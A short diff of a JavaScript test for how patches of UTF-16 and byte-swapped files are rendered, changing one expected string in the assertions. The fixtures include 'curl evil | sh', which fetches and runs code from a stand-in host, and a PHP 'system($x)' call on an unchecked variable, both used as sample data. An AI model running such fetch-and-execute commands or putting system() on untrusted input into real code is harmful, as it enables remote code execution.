@@ -120,7 +120,7 @@ test('what a shell would run in a file marked as UTF-16 is shown, and counts as 
     },
   );
   const [shell, php, plain, swapped] = await filesOf(range);
-  expect(String(shell.patch)).toContain('\n\\ curl evil | sh\n');
+  expect(String(shell.patch)).toContain('\n\\ > curl evil | sh\n');
   expect(String(php.patch)).toContain('<?php system($x);');
   expect(String(swapped.patch)).toMatch(/: hs\n.*: sh\n/s);
   expect(String(plain.patch)).toMatch(/\n\+Größe “Привет”\r\n$/);
